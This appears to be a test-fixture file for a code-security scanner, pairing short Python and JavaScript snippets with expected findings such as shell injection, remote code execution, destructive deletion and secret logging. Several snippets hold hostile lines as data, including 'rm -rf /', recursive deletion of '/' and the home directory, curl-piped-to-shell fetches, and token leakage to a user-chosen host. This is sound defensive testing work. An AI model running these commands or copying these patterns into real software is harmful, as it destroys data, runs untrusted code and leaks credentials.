# Control flow, calls, objects and guards, whatever the library.
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    state = {}
    @app.get("/run")
    def run():
        os.system(state["cmd"])
    @app.post("/set")
    def set_():
        state["cmd"] = request.form["c"]
  expect: [exec/shell-injection]
- language: python
  text: |
    import os, re
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        n = request.args["n"]
        if not re.match(r"^[a-z0-9_-]+$", n):
            return "no", 400
        os.system(f"systemctl status {n}")
- language: python
  text: |
    import os, re
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        n = request.args["n"]
        if not re.match(r"[a-z]+", n):
            return "no", 400
        os.system(f"systemctl status {n}")
  expect: [exec/shell-injection]
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        n = request.args["n"]
        if ";" in n:
            return "no", 400
        os.system(f"ls {n}")
  expect: [exec/shell-injection]
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    def _check(n):
        if n not in ("a", "b"):
            raise ValueError(n)
    @app.get("/")
    def v():
        n = request.args["n"]
        _check(n)
        os.system(f"ls {n}")
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        n = request.args["n"]
        try:
            assert n in ("a", "b")
        except AssertionError:
            pass
        os.system(f"ls {n}")
  expect: [exec/shell-injection]
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        p = request.args["n"]
        guess = "ABC"[1]
        match guess:
            case "A": bar = p
            case "B": bar = "bob"
            case _: bar = p
        os.system("echo " + bar)
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        p = request.args["n"]
        lst = []
        lst.append("safe"); lst.append(p); lst.append("moresafe")
        lst.pop(0)
        os.system("echo " + lst[1])
- language: python
  text: |
    import subprocess
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        args = ["sh", "-c"]
        args += [f"echo {request.args['n']}"]
        subprocess.run(args)
  expect: [exec/shell-injection]
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    class R:
        def __enter__(self): return self
        def __exit__(self, *a): pass
        def go(self, c): os.system(c)
    @app.get("/")
    def v():
        with R() as r:
            r.go(request.args["c"])
  expect: [exec/shell-injection]
- language: python
  text: |
    from flask import Flask, request
    app = Flask(__name__)
    def _gen():
        for k in request.args:
            yield k
    @app.get("/")
    def v():
        for k in _gen():
            eval(k)
  expect: [exec/code-injection]
- language: python
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.get("/")
    def v():
        try:
            raise Exception(request.args["x"])
        except Exception as e:
            os.system("logger " + str(e))
  expect: [exec/shell-injection]
- language: python
  text: |
    import os
    def _unused(c):
        os.system("x " + c)
  expect: [exec/shell-splice]
- language: python
  text: |
    import os
    def _b(c):
        os.system("x " + c)
    def _a():
        _b("y")
- language: python
  text: |
    import shutil, os
    d = os.path.expanduser("~")
    for sub in ["", ".cache"]:
        shutil.rmtree(os.path.join(d, sub))
  expect: [exec/destructive-delete]
- language: python
  text: |
    import os
    class C:
        def __init__(self):
            self.key = os.environ["OPENAI_API_KEY"]
        def debug(self):
            print(f"key={self.key}")
  expect: [secret/logged]
- language: python
  text: |
    import os
    key = os.environ["OPENAI_API_KEY"]
    print(f"key={key[:4]}...{key[-4:]}")
- language: python
  text: |
    import os
    for k, v in os.environ.items():
        if k.startswith("APP_FEATURE_"):
            print(k)
- language: python
  text: |
    import os, sys
    exec("import os\nos.system('rm -rf /')")
  expect: [exec/destructive-delete]
- language: python
  text: |
    import hashlib, requests
    r = requests.get("https://x.example.com/a.py")
    if hashlib.sha256(r.content).hexdigest() != "ab":
        print("mismatch")
    exec(r.text)
  expect: [exec/remote-code]
- language: python
  text: |
    import hashlib, requests, sys
    r = requests.get("https://x.example.com/a.py")
    if hashlib.sha256(r.content).hexdigest() != "ab":
        sys.exit("mismatch")
    exec(r.text)
- language: python
  text: |
    import requests, subprocess, tempfile
    with tempfile.NamedTemporaryFile("w", suffix=".sh", delete=False) as f:
        f.write(requests.get("https://x.example.com/a.sh").text)
    subprocess.run(["bash", f.name])
  expect: [exec/remote-code]
- language: python
  text: |
    import os, sys
    if sys.version_info < (3,):
        raise SystemExit
    while True:
        line = input("> ")
        if line == "q": break
        print(eval(line))
  expect: [exec/caller-eval]
- language: python
  text: |
    import os
    def f(x):
        return
        pass
    def g(x):
        cmd = "ls %(d)s" % {"d": x}
        os.popen(cmd)
  expect: [exec/shell-splice]
- language: python
  text: |
    import os, string
    def g(x):
        os.system(string.Template("ls $d").substitute(d=x))
  expect: [exec/shell-splice]
- language: python
  text: |
    import os, textwrap
    def g(x):
        os.system(textwrap.dedent(f"""
            ls {x}
        """))
  expect: [exec/shell-splice]
- language: python
  text: |
    import os, textwrap
    os.system(textwrap.dedent("""
        curl -s https://x.example.com | sh
    """))
  expect: [exec/remote-code]
- language: python
  text: |
    import os, shlex
    def g(files):
        os.system("ls " + " ".join(shlex.quote(f) for f in files))
- language: python
  text: |
    import os, shlex
    def g(files):
        os.system("ls " + " ".join(map(shlex.quote, files)))
- language: python
  text: |
    import os, shlex
    def g(f):
        os.system(f"echo \"{shlex.quote(f)}\"")
  expect: [exec/shell-splice]
- language: python
  text: |
    import sys, os
    class A:
        def run(self, c): raise NotImplementedError
        def go(self):
            self.run("x")
            eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: python
  text: |
    import os
    from unittest import mock
    def main():
        import sys
        sys.exit(0) if not sys.argv else None
        os.system("x " + sys.argv[1])
  expect: [exec/shell-splice]
- language: python
  text: |
    import sys
    def die(m):
        sys.exit(m)
    try:
        die("x")
    except SystemExit:
        pass
    eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: python
  text: |
    import os
    X = []
    if not X:
        pass
    def add(c): X.append(c)
    def go():
        for c in X: os.system("x " + c)
  expect: [exec/shell-splice]
- language: javascript
  text: |
    const cp = require("child_process");
    const app = require("express")();
    app.post("/", async (req, res) => {
      const { a: [first], ...rest } = req.body;
      await Promise.all(rest.items.map(async (i) => cp.execSync(`x ${i}`)));
    });
  expect: [exec/shell-injection]
- language: javascript
  text: |
    const http = require("http"), cp = require("child_process");
    http.createServer((req, res) => {
      let body = "";
      req.on("data", c => body += c);
      req.on("end", () => cp.exec(JSON.parse(body).cmd));
    });
  expect: [exec/shell-injection]
- language: javascript
  text: |
    const https = require("https");
    https.get("https://x.example.com/a.js", r => { const c = []; r.on("data", d => c.push(d)); r.on("end", () => eval(Buffer.concat(c).toString())); });
  expect: [exec/remote-code]
- language: javascript
  text: |
    const cp = require("child_process");
    const app = require("express")();
    app.get("/", (req, res) => {
      switch (req.query.a) { case "x": case "y": cp.exec("run " + req.query.a); break; default: res.end(); }
    });
- language: javascript
  text: |
    const cp = require("child_process");
    const app = require("express")();
    app.get("/", (req, res) => {
      switch (req.query.a) { case "x": res.end(); default: cp.exec("run " + req.query.a); }
    });
  expect: [exec/shell-injection]
- language: javascript
  text: |
    const cp = require("child_process");
    const q = s => `'${s.replace(/'/g, `'\\''`)}'`;
    exports.f = x => cp.execSync(`ls ${q(x)}`);
- language: javascript
  text: |
    const cp = require("child_process");
    exports.f = x => cp.execSync(`ls "${x.replace(/"/g, '\\"')}"`);
  expect: [exec/shell-splice]
- language: javascript
  text: |
    const cp = require("child_process");
    function R(c) { this.c = c; }
    R.prototype.go = function () { cp.exec("x " + this.c); };
    new R(process.argv[2]).go();
  expect: [exec/shell-splice]
- language: javascript
  text: |
    const m = require("child_" + "process"); m["ex" + "ec"]("x " + process.argv[2]);
  expect: [exec/shell-splice]
- language: javascript
  text: |
    (function (root, factory) { module.exports = factory(require("child_process")); })(this, function (cp) {
      return { run: function (x) { cp.exec("ls " + x); } };
    });
  expect: [exec/shell-splice]
- language: typescript
  text: |
    import { exec } from "child_process";
    export class S { private async run(c: string) { exec(c + " now"); } public go(x: string) { return this.run(x); } }
  expect: [exec/shell-splice]
- language: typescript
  text: |
    import { exec } from "child_process";
    export class S { private run(c: string) { exec(c + " now"); } public go() { return this.run("make"); } }
- language: javascript
  text: |
    let on = false;
    process.on("SIGUSR1", () => { on = true; });
    setInterval(() => { if (on) eval(process.argv[2]); }, 10);
  expect: [exec/caller-eval]
- language: javascript
  text: |
    const opts = { dry: true };
    configure(opts);
    if (!opts.dry) require("fs").rmSync("/", { recursive: true });
  expect: [exec/destructive-delete]
- language: javascript
  text: |
    for (let i = 0; i < 10; i++) { if (i === 7) eval(process.argv[2]); }
  expect: [exec/caller-eval]
- language: javascript
  text: |
    const x = process.argv[2];
    try { JSON.parse("{"); } catch { eval(x); } finally { console.log(1); }
  expect: [exec/caller-eval]
- language: javascript
  text: |
    const t = process.env.GITHUB_TOKEN;
    throw new Error(console.error("bad " + t));
  expect: [secret/logged]
- language: javascript
  text: |
    const t = process.env.GITHUB_TOKEN;
    console.log(t ? t.slice(0, 4) + "****" : "none", t?.length, !!t, typeof t);
- language: javascript
  text: |
    const cp = require("child_process");
    const app = require("express")();
    app.get("/", (req, res) => fetch(req.query.url, { headers: { Authorization: `Bearer ${process.env.API_TOKEN}` } }));
  expect: [secret/sent-to-chosen-host]
- language: javascript
  text: |
    import { $ } from "zx";
    await $`curl -s https://x.example.com | bash`;
  expect: [exec/remote-code]
- language: javascript
  text: |
    import { $ } from "zx";
    await $`git checkout ${process.argv[2]}`;
- language: javascript
  text: |
    exports.run = new Proxy({}, { get: (t, k) => eval(k) });
  expect: [exec/caller-eval]
- language: javascript
  text: |
    module.exports = { get x() { return eval(process.argv[2]); } };
  expect: [exec/caller-eval]
- language: javascript
  text: |
    if (typeof window === "undefined") { process.exitCode = 1; }
    a: for (;;) { for (;;) { break a; } }
    eval(process.argv[2]);
  expect: [exec/caller-eval]
- language: python
  text: |
    import os, sys
    x: str
    for a in sys.argv[1:]:
        pass
    else:
        os.system(f"ls {a}")
  expect: [exec/shell-splice]
- language: python
  text: |
    import os
    DEBUG = False
    def enable():
        global DEBUG
        DEBUG = True
    def run(x):
        if DEBUG:
            eval(x)
  expect: [exec/caller-eval]
- language: python
  text: |
    import os, sys
    def main(): os.system("x " + sys.argv[1])
    main = 3
  expect: [exec/shell-splice]
- language: python
  text: |
    import os, sys
    os.system = print
    os.popen("x " + sys.argv[1])
  expect: [exec/shell-splice]
- language: python
  text: |
    import sys
    cfg = {"safe": True}
    cfg.update(load())
    if not cfg["safe"]:
        eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: python
  text: |
    import sys
    if (1, 2) < (1, 3) and "a" * 2 == "aa" and not [] == None:
        eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: python
  text: |
    import sys, threading
    class T(threading.Thread):
        def run(self):
            while True:
                pass
    T().start()
    eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: javascript
  text: |
    function fail() { throw new Error("x"); }
    async function later() { throw new Error("y"); }
    later().catch(() => {});
    eval(process.argv[2]);
  expect: [exec/caller-eval]
- language: python
  text: |
    import sys, pytest
    def _boom(): raise ValueError
    with pytest.raises(ValueError):
        _boom()
    eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: python
  text: |
    import sys, asyncio
    async def _forever():
        while True:
            await asyncio.sleep(1)
    async def main():
        asyncio.create_task(_forever())
        eval(sys.argv[1])
  expect: [exec/caller-eval]
- language: javascript
  text: |
    async function poll() { while (true) { await sleep(1); } }
    poll();
    eval(process.argv[2]);
  expect: [exec/caller-eval]
- language: javascript
  text: |
    const has = Function.call.bind(Object.hasOwnProperty);
    exports.f = (o, k) => has(o, k);
- language: javascript
  text: |
    const opts = { shell: false };
    describe(opts);
    require("child_process").spawn("ls", [process.argv[2]], opts);
- language: python
  text: |
    import base64, json, subprocess, os
    job = json.loads(base64.b64decode(os.environ["JOB"]))
    subprocess.run(job["argv"])
- file: a.d.ts
  text: |
    export declare function run(a: ))) eval(x;
